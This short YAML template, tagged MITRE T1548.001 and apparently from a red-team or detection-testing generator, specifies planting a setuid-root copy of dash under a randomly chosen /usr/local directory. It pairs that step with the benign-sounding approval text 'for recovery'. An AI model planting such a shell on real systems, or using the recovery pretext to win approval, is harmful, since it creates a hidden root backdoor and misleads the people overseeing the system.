title: setuid shell
technique: T1548.001
common: true
approval: setuid shell {{ name }} for recovery
pieces:
  - role: setuid shell
    path: '{{ pick(["/usr/local/bin", "/usr/local/sbin", "/usr/local/libexec"]) }}/{{ name }}'
    mode: "4755"
    base: /usr/bin/dash
